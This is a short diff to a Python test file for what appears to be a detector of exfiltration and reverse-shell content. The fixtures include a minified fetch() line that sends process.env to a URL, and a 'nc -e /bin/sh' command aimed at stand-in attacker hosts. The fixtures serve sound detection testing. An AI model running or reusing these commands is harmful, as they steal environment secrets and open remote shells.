@@ -46,6 +46,12 @@ def test_probing_a_port_is_none(text):
     assert not found(text)
 
 
+def test_a_name_in_minified_code_is_no_proof():
+    text = f"const e={{...process.env}};PAD;fetch('{URL}',{{body:e}})"
+    assert found(text) == {("data_exfil", "suspicious")}
+    assert found(text.replace("PAD", "f();" * 600)) == {("data_exfil", "uncertain")}
+
+
 @pytest.mark.parametrize("host", ["ATTACKER_IP", "10.10.14.2", "<your-ip>"])
 def test_a_lesson_with_a_made_up_host_is_no_alarm(host):
     page = f"Run this:\n```sh\nnc -e /bin/sh {host} 1\n```"
